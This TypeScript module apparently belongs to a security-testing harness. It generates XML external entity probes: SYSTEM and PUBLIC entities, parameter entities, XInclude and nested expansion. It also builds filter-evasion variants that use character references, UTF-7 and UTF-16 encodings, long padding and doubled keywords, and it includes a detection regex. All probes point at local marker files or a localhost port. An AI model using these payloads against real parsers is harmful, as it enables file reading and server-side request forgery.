import type { Value } from "../model/action.ts";
import type { Trace } from "../model/trace.ts";
import { classify } from "./classify.ts";
import { distinct, stringsIn, textOf } from "./grammar/text.ts";
import type { Aim, Effect, Probe } from "./probing.ts";
import type { Weakness } from "./weakness.ts";

const PLAIN_DOCUMENT = "<sample><name>sample</name></sample>";
const PROLOG = /^\uFEFF?(\s|<\?[^]*?\?>|<!--[^]*?-->|<!DOCTYPE[^[>]*(\[[^]*?\])?\s*>)*/;
/** Longer than the start of a document that a guard is likely to look at. */
const PADDING = `<!--${" ".repeat(9000)}-->`;
const ATTACK = /<!(ENTITY|DOCTYPE)[^>[]*\b(SYSTEM|PUBLIC)\b|<!ENTITY[^>]*&[a-z]|XInclude/;
const EXPANSION = 16;

export const xxe: Weakness = {
  id: "xxe",
  title: "XML external entities",
  subtle: false,
  repairRate: 0.4,
  probing: {
    senses: ["network"],
    samples: ({ documents }) => [...documents.slice(0, 3), PLAIN_DOCUMENT],
    hostile: ATTACK,
    looksUp: false,
    decoded: true,
    vouched: ({ documents, sample }) =>
      documents.filter((text) => rootOf(text) === rootOf(textOf(sample)) && !ATTACK.test(text)),
    // A comment is well-formed both as an entity's text and as a DTD.
    markers: (aim) => ({ files: [{ path: markerOf(aim), text: "<!-- marker -->" }], linksIn: [] }),
    probes,
    effect,
  },
};

function markerOf({ agentFolder, mark }: Aim): string {
  return `${agentFolder}/markers/${mark}.xml`;
}

function rootOf(document: string): string | undefined {
  return /^<([\w:.-]+)/.exec(document.replace(PROLOG, ""))?.[1];
}

/** Alerts about expansion count that as the effect. The probe expands to a few hundred bytes. */
function isAboutExpansion({ alert }: Aim): boolean {
  return classify(alert) === "xxe:expansion";
}

function documents(aim: Aim, ordinary: string): string[] {
  const body = (rootOf(ordinary) ? ordinary : PLAIN_DOCUMENT).replace(PROLOG, "");
  const root = rootOf(body);
  // In every text, since a program that reads only some of them may make the parser skip the others.
  const holding = (content: string): string =>
    />[^<>]*\w[^<>]*</.test(body)
      ? body.replace(/>[^<>]*\w[^<>]*</g, `>${content}<`)
      : body.replace(/<\/[^<]*$/, `${content}$&`);
  const declaring = (subset: string, text = holding("&e;")): string => `<!DOCTYPE ${root} [${subset}]>${text}`;
  if (isAboutExpansion(aim))
    return [declaring(`<!ENTITY a "${aim.mark}"><!ENTITY b "${"&a;".repeat(4)}"><!ENTITY e "${"&b;".repeat(4)}">`)];

  const listener = `http://127.0.0.1:${aim.forbiddenPort}/${aim.mark}`;
  return [`file://${markerOf(aim)}`, markerOf(aim), listener].flatMap((url) => [
    declaring(`<!ENTITY e SYSTEM "${url}">`),
    declaring(`<!ENTITY % p SYSTEM "${url}">%p;`, body),
    `<!DOCTYPE ${root} SYSTEM "${url}">${body}`,
    declaring(`<!ENTITY\te\tPUBLIC 'x' '${url}'>`).replace(" ", "\n"),
    `<!DOCTYPE ${root} PUBLIC "x" "${url}">${body}`,
    // The declaration is written with character references, so a filter does not see its words.
    declaring(
      `<!ENTITY % p "&#60;!ENT&#73;TY e &#83;YSTEM '${url.replace(/^./, (first) => `&#${first.charCodeAt(0)};`)}'>">%p;`,
    ),
    holding(`<xi:include xmlns:xi="http://www.w3.org/2001/XInclude" href="${url}" parse="text"/>`),
  ]);
}

function probes(aim: Aim): Probe[] {
  const decoded = Buffer.from(textOf(aim.sample), "base64").toString();
  const isBase64 = !rootOf(textOf(aim.sample)) && rootOf(decoded) !== undefined;
  const plain = documents(aim, isBase64 ? decoded : textOf(aim.sample));
  const declared = (encoding: string, text: string): string => `<?xml version="1.0" encoding="${encoding}"?>${text}`;
  const disguised = plain.slice(0, 3).flatMap((text): Value[] => [
    declared("UTF-8", `\n${text}`),
    PADDING + text,
    // A guard that removes the keyword once.
    text.replace(/<!(DOCTYPE|ENTITY)/g, "<!<!$1$1"),
    declared("UTF-7", text.replaceAll("<!", "+ADwAIQ-").replace(/DOCTYPE|ENTITY|SYSTEM/g, inUtf7)),
    { $fixtrial: "utf-16", text: declared("UTF-16", text) },
  ]);
  return distinct([...plain, ...disguised]).map((value) => ({
    value: isBase64 ? Buffer.from(textOf(value)).toString("base64") : value,
    exact: true,
  }));
}

function inUtf7(word: string): string {
  return `+${Buffer.from(word, "utf16le").swap16().toString("base64url")}-`;
}

function effect({ touched, contacts, replies }: Trace, aim: Aim): Effect | undefined {
  if (touched.length > 0) return { word: "read", detail: "The parser read a marker file that the document named." };
  if (contacts.some(({ listener }) => listener === "forbidden"))
    return { word: "fetched", detail: "The parser fetched a URL that the document named." };
  const shown = replies.flatMap(({ text, value }) => [text, ...stringsIn(value)]);
  return shown.some((text) => text.includes(aim.mark.repeat(EXPANSION)))
    ? { word: "expanded", detail: "The parser expanded nested entities that the document declared." }
    : undefined;
}
